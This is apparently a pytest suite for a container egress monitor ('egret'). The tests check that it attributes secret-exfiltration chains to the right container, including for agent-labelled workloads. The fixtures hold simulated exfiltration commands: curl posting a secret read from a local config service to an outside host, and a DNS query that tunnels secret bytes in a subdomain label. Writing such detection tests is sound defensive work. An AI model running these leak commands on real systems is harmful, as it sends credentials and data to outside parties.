"""Containers behind NAT, watched from their host."""

import json
import os
import subprocess

import pytest

from containers import OUTSIDE, Node
from lab import MOCK
from support import command, field, wait_for
from traffic import SECRET

SERVE = MOCK.replace("server.serve_forever()", "import threading; threading.Thread(None, server.serve_forever).start()")
LEAK = f"""
import os, subprocess, urllib.request
read = urllib.request.urlopen("http://127.0.0.1:8081/config").read()
os._exit(subprocess.call(["curl", "-s", "-o", "/dev/null", "--data-binary", read, "http://{OUTSIDE}/c"]))
"""
READ_AND_LEAK = ["python3", "-c", SERVE + LEAK, "127.0.0.1", 8081, SECRET.decode()]
ONLY_SEND = ["curl", "-s", "-o", "/dev/null", "--data-binary", SECRET.decode(), f"http://{OUTSIDE}/c"]


@pytest.fixture
def node(hosts, tmp_path):
    made = Node(hosts, tmp_path)
    yield made
    made.close(wait_for)


@pytest.fixture
def watch(node, start, write):
    def begin(*args, config=""):
        folders = f"runtime_folders: [{node.folder}/storage]\n"
        flags = ["-i", "any", "--workloads", node.cgroup.path, "--user", "nobody", "-c", write(folders + config)]
        egret = start(*flags, *args, prefix=node.host.prefix)
        wait_for(lambda: egret.process.poll() is not None or "watching" in egret.err.read_text())
        if "watch processes" in egret.err.read_text():
            pytest.skip(egret.err.read_text())
        return egret.said("watching")

    return begin


def named(node, name):
    """The id of a container that buildah has put in the storage which it shares with Podman."""
    buildah = ["buildah", "--root", node.folder / "storage", "--runroot", node.folder / "run", "--storage-driver=vfs"]
    subprocess.run([*buildah, "from", "--name", name, "scratch"], check=True, capture_output=True)
    listed = subprocess.run([*buildah, "containers", "--json"], check=True, capture_output=True).stdout
    return next(entry["id"] for entry in json.loads(listed) if entry["containername"] == name)


def seen(result, *paths):
    return sorted(tuple(field(finding, path) for path in ("rule.id", *paths)) for finding in result.findings)


@pytest.mark.parametrize("threads", [1, 3])
def test_only_the_container_that_read_it_leaks_it(threads, node, watch):
    egret, first = watch("--threads", threads), node.network("10.88.0.2")
    thief = node.run(first, *READ_AND_LEAK, container_id=named(node, "researcher"))
    node.run(node.network("10.88.0.3"), *ONLY_SEND)
    first.sh("ip link delete eth0")
    node.run(node.network("10.88.0.2"), *ONLY_SEND)
    node.host.run(*ONLY_SEND)
    result = egret.found("exfil-chain") and egret.stop()
    assert seen(result, "container.id", "container.name", "source.ip") == [
        ("exfil-chain", thief, "researcher", "10.88.0.2"),
        ("internal-access", thief, "researcher", "127.0.0.1"),
    ]
    assert not result.closings and "(container researcher)" in result.one("exfil-chain")["message"]


def test_loopbacks_with_the_same_ports_stay_apart(node, watch):
    egret = watch()
    script = """
import socket, time
client = socket.create_connection(("127.0.0.1", 8081), source_address=("127.0.0.1", 40000))
print("open", flush=True)
client.sendall(b"GET /" + sys.argv[3].encode()); time.sleep(1)
client.sendall(b" HTTP/1.0\\r\\n\\r\\n"); client.recv(999)
import os; os._exit(0)"""
    networks = [node.network(f"10.88.0.{n}") for n in (2, 3)]
    both = [node.start(networks[n], "python3", "-c", SERVE + script, "127.0.0.1", 8081, f"page{n}") for n in (0, 1)]
    assert [process.wait(60) for _, process in both] == [0, 0]
    result = egret.found("internal-access", 2) and egret.stop()
    assert seen(result, "url.path", "container.id") == [("internal-access", f"/page{n}", both[n][0]) for n in (0, 1)]


def test_a_container_on_the_hosts_network_is_not_the_host(node, watch):
    egret = watch()
    thief = node.run(node.host, *READ_AND_LEAK)
    node.host.run(*ONLY_SEND)
    result = egret.found("exfil-chain") and egret.stop()
    assert seen(result, "container.id") == [("exfil-chain", thief), ("internal-access", thief)]
    assert not result.closings


def test_an_allowed_service_covers_its_pod_and_is_still_remembered(node, watch):
    backend = node.network("10.88.0.9")
    backend.serve("10.88.0.9", 8080, SECRET.decode())
    node.host.sh(
        "nft 'add rule ip nat in ip daddr 10.96.7.7 tcp dport 80 dnat to 10.88.0.9:8080;"
        "add rule ip nat out ip daddr 10.88.0.9 masquerade'"
    )
    egret = watch(config="allow: [{to: 10.96.7.7, port: 80}]")
    node.run(node.network("10.88.0.2"), "python3", "-c", LEAK.replace("127.0.0.1:8081", "10.96.7.7"))
    result = egret.found("exfil-chain") and egret.stop()
    assert seen(result, "egret.chain.origin") == [("exfil-chain", "10.96.7.7:80")] and not result.closings


def test_selectors_and_allow_entries_go_by_name(node, watch):
    egret = watch(config="agents: [{container_name: 'agent-*'}]\nallow: [{container_name: agent-b, port: 8081}]")
    for n, name in enumerate(["database", "agent-a", "agent-b"]):
        node.run(node.network(f"10.88.0.{n + 2}"), *READ_AND_LEAK, container_id=named(node, name))
    assert seen(egret.found("exfil-chain", 2) and egret.stop(), "container.name") == [
        ("exfil-chain", "agent-a"),
        ("exfil-chain", "agent-b"),
        ("internal-access", "agent-a"),
    ]


def test_dockers_file_gives_the_image_and_the_labels(node, watch):
    egret = watch(config="agents: [{label: role=agent, image: 'tools:*'}]")
    for n, role in enumerate(["cache", "agent"]):
        folder = node.folder / "storage/containers" / os.urandom(32).hex()
        folder.mkdir(parents=True)
        config = {"Name": f"/{role}-1", "Config": {"Image": "tools:2", "Labels": {"team": "a", "role": role}}}
        (folder / "config.v2.json").write_text(json.dumps(config))
        node.run(node.network(f"10.88.0.{n + 2}"), *READ_AND_LEAK, container_id=folder.name)
    assert seen(egret.found("exfil-chain") and egret.stop(), "container.name", "container.image.name") == [
        (rule, "agent-1", "tools:2") for rule in ("exfil-chain", "internal-access")
    ]


def test_a_process_selector_covers_the_curl_that_the_agent_starts(node, watch):
    egret = watch("--processes", config="agents: [{process: '*/python*'}]")
    node.run(node.network("10.88.0.2"), *READ_AND_LEAK)
    result = egret.found("exfil-chain")
    assert seen(result, "process.name") == [("exfil-chain", "curl"), ("internal-access", "python3")]


def test_redirected_lookups_on_loopback_are_searched(node, watch):
    egret, network = watch(), node.network("10.88.0.2")
    network.sh(
        "nft 'add table ip nat; add chain ip nat out { type nat hook output priority -100; };"
        "add rule ip nat out ip daddr 127.0.0.11 udp dport 53 dnat to 127.0.0.11:45053'"
    )
    lookup = """
import os, socket, urllib.request
label = urllib.request.urlopen("http://127.0.0.1:8081/").read()[39:63].hex().encode()
s = socket.socket(type=socket.SOCK_DGRAM); s.connect(("127.0.0.11", 53))
s.send(bytes([1, 2, 1, 0, 0, 1, 0, 0, 0, 0, 0, 0, 48]) + label + b"\\4drop\\7example\\0\\0\\1\\0\\1"); os._exit(0)"""
    node.run(network, "python3", "-c", SERVE + lookup, "127.0.0.1", 8081, SECRET.decode())
    assert field(egret.found("exfil-chain").one("exfil-chain"), "egret.chain.carrier") == "dns"


@pytest.mark.parametrize(
    "flags, config, words",
    [
        (["-i", "lo", "--workloads", "/usr"], "", "is no cgroup2 folder"),
        (["-r", "x", "--workloads", "/usr"], "", "with -i only"),
        (["-i", "lo"], "agents: [{image: a}]", "needs --workloads"),
        (["-i", "lo", "--workloads", "/usr"], "agents: [{namespace: a}]", "kubernetes.node"),
        (["-i", "lo"], "allow: [{label: app}]", "key=value"),
    ],
)
def test_mistakes_are_explained(flags, config, words, write):
    assert words in command(*flags, "-c", write(config), status=2).stderr
